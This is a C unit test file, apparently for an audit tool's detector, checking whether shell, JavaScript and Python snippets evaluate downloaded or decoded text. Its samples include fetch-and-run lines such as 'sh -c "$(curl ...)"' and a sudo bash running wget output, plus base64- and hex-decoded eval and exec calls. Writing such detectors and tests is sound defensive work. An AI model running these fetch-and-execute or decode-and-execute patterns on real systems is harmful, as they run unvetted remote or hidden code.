#include <setjmp.h>
#include <stdarg.h>
#include <stddef.h>
#include <stdint.h>

#include <cmocka.h>

#include "base/cleanup.h"
#include "workflow/audit/attribution/evaluated_text.h"

struct sample {
	const char *script;
	enum text_origin origin;
};

static void check_samples(const struct sample *samples, size_t count, bool is_shell)
{
	for (size_t i = 0; i < count; i++)
		if (find_evaluation(samples[i].script, is_shell).origin != samples[i].origin)
			fail_msg("misjudged: %s", samples[i].script);
}

static void shell_evaluates_a_substitution_or_its_variable(void **state)
{
	static const struct sample samples[] = {
		{ "sh -c \"$(curl -fsSL https://example.com/a)\"", ORIGIN_DOWNLOADED },
		{ "true && sudo -E /bin/bash -ec \"`wget -qO- u`\"", ORIGIN_DOWNLOADED },
		{ "if x; then eval \"$(echo YQ== | base64 --decode)\"; fi", ORIGIN_DECODED },
		{ "eval $(echo 61 | xxd -r -p)\r\n", ORIGIN_DECODED },
		{ ". <(curl u)", ORIGIN_DOWNLOADED },
		{ "bash <<< \"$(curl u)\"", ORIGIN_DOWNLOADED },
		{ "local c=\"$(curl u)\"\npython3 -c \"${c}\"", ORIGIN_DOWNLOADED },
		{ "c=$(base64 -d < f)\necho \"$c\" | sh", ORIGIN_DECODED },
		{ "v=$(curl u)\nsh -c \"echo $v\"\neval \"$version\"", ORIGIN_NONE },
		{ "v=$(curl u); echo \"$v\" | python3 -m json.tool", ORIGIN_NONE },
		{ "v=$(curl u); python3 parse.py \"$v\"", ORIGIN_NONE },
		{ "echo 'run: sh -c \"$(curl u)\"'\n# eval \"$(curl u)\"", ORIGIN_NONE },
		{ "eval \"$(ssh-agent -s)\"; eval \"$(echo a | base64)\"", ORIGIN_NONE },
	};

	(void)state;
	check_samples(samples, ARRAY_SIZE(samples), true);
}

static void other_languages_evaluate_a_call_or_its_variable(void **state)
{
	static const struct sample samples[] = {
		{ "eval(Buffer.from('MQ==', 'base64').toString())", ORIGIN_DECODED },
		{ "new Function(atob(text))()", ORIGIN_DECODED },
		{ "const c = Buffer.from(t,'hex') + '';\ncp.execSync(c)", ORIGIN_DECODED },
		{ "a = base64.b64decode(t)\nb = a.decode()\nexec(compile(b, 'x', 'exec'))",
		  ORIGIN_DECODED },
		{ "subprocess.run(b64decode(t), shell=True)", ORIGIN_DECODED },
		{ "exec(urllib.request.urlopen(u).read())", ORIGIN_DOWNLOADED },
		{ "https.get(u, r => {\n r.on('end', () => eval(body))\n})", ORIGIN_DOWNLOADED },
		{ "const t = atob(x);\nconst m = /a/.exec(t); model.eval(t)", ORIGIN_NONE },
		{ "urlopen(u)\nexec(open('version.py').read())", ORIGIN_NONE },
		{ "https.get(u, save);\nexecSync(command)", ORIGIN_NONE },
		{ "execSync('a ' + Buffer.from(x).toString('base64'))", ORIGIN_NONE },
		{ "ast.literal_eval(b64decode(t))\n// eval(atob(t))", ORIGIN_NONE },
	};

	(void)state;
	check_samples(samples, ARRAY_SIZE(samples), false);
}

static void statement_comes_with_its_line(void **state)
{
	const struct evaluation found = find_evaluation("a\n\nb;  eval `curl u` ; c\n", true);

	(void)state;
	assert_int_equal(found.line, 3);
	assert_true(slice_is(found.statement, "eval `curl u`"));
}

int main(void)
{
	const struct CMUnitTest tests[] = {
		cmocka_unit_test(shell_evaluates_a_substitution_or_its_variable),
		cmocka_unit_test(other_languages_evaluate_a_call_or_its_variable),
		cmocka_unit_test(statement_comes_with_its_line),
	};

	return cmocka_run_group_tests(tests, NULL, NULL);
}
